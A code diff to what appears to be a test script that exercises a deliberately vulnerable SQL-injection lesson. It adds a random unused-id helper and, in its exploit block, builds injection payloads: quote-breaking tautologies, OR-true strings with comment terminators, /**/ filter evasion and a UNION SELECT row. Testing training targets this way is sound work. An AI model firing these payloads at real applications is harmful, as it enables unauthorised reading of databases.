@@ -9,6 +9,12 @@ fn look_up(id) {
     http::get(app::route(`${params.family}SQLInjectionVulnerability`), #{ query: #{ id: `${id}` } })
 }
 
+// No two payloads may match, even without quotes.
+// H2 answers a value that it cannot convert, sent twice, with the car before it.
+fn unused_id() {
+    random_int(1000, 99999999)
+}
+
 // The blind lesson only says whether there is such a car.
 fn found(res, names) {
     if params.family == "Blind" { return res.ok && regex::is_match(res, `:\s*true\b`); }
@@ -19,7 +25,7 @@ precondition {
     for id in shuffled([1, 2, 3, 4]) {
         assert(found(look_up(id), [CARS[id - 1]]), "a car is found by its id");
     }
-    let absent = random_int(1000, 9999);
+    let absent = unused_id();
     assert(!found(look_up(absent), CARS), "an unused id finds nothing");
 }
 
@@ -28,7 +34,7 @@ exploit {
     let b = random_int(10000, 99999);
     let row = `SELECT 1,CAST(${a}*${b} AS VARCHAR),NULL`;
     let ids = [`${absent}-${absent - 1}`, `${absent}' oR 'a${a}'='a${a}`];
-    for start in [`${absent}`, `${absent}'`] {
+    for start in [`${unused_id()}`, `${unused_id()}'`] {
         ids.push(vary::sql(`${start} OR ${vary::sql_true()} -- `));
         ids.push(`${start}/**/oR/**/${vary::sql_true()}//`);
         ids.push(vary::sql(`${start} UNION ${row} -- `));
